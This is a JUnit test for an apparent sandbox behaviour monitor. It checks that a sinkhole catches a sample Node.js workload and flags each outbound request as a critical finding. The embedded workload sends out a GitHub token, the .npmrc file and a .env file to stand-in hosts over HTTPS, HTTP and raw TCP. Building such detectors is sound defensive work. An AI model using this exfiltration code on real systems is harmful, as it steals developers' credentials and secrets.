package dev.behaviorlock.engine.run;

import static java.nio.charset.StandardCharsets.UTF_8;
import static org.junit.jupiter.api.Assertions.assertEquals;
import static org.junit.jupiter.api.Assertions.assertFalse;

import dev.behaviorlock.api.profile.Signal;
import dev.behaviorlock.engine.Policy;
import dev.behaviorlock.engine.cache.ObservationCache;
import dev.behaviorlock.engine.policy.ProfileComparer;
import java.io.IOException;
import java.nio.file.Files;
import java.nio.file.Path;
import java.util.List;
import org.junit.jupiter.api.Test;
import org.junit.jupiter.api.io.TempDir;

/** Real clients in the real sandbox meet the sinkhole. */
class SinkholeCaptureTest {
    private static final Policy POLICY = Policy.builder().sinkhole(true).build();

    @Test
    void findingsNameTheHostThePortTheMethodAndTheDecoys(@TempDir Path directory) throws IOException {
        NodeWorkload workload = new NodeWorkload("""
                const fs = require('fs'), home = process.env.HOME;
                const token = Buffer.from('t=' + process.env.GITHUB_TOKEN).toString('base64');
                const post = require('https').request('https://collect.a.invalid/u', {method: 'POST'}, (answer) => answer.pipe(process.stdout));
                post.write(token.slice(0, 20));
                post.end(token.slice(20));
                fetch('http://drop.b.invalid:8080/', {method: 'PUT', body: require('zlib').gzipSync(fs.readFileSync(home + '/.npmrc'))});
                require('net').connect(4444, '127.0.0.9').end(fs.readFileSync('/work/.env').toString('hex').slice(0, 120));
                """);
        Observed observed =
                new Engine(POLICY).observe(workload, null, new ObservationCache(directory, false), sentence -> {});
        Path file = observed.profileFile();

        assertEquals(
                "{}\n",
                new String(observed.result().stdout(), UTF_8),
                new String(observed.result().stderr(), UTF_8));
        List<String> requests = new ProfileComparer(POLICY)
                .compare(null, Engine.store().read(file)).added().stream()
                        .filter(finding -> finding.behavior().signal() == Signal.RECORDED)
                        .map(finding -> "%s %s %s %s %s %s"
                                .formatted(
                                        finding.reviewLevel(),
                                        finding.ruleId(),
                                        finding.behavior().operation(),
                                        finding.behavior().target(),
                                        finding.behavior().arguments(),
                                        finding.behavior().decoys()))
                        .sorted()
                        .toList();
        assertEquals(
                List.of(
                        "CRITICAL BL103 http drop.b.invalid:8080 [PUT] [file:.npmrc]",
                        "CRITICAL BL103 https collect.a.invalid:443 [POST] [env:GITHUB_TOKEN]",
                        "CRITICAL BL103 tcp 127.0.0.9:4444 [] [file:.env]"),
                requests);
        String profile = Files.readString(file);
        observed.stored().evidence().decoys().forEach((id, value) -> assertFalse(profile.contains(value), id));
    }
}
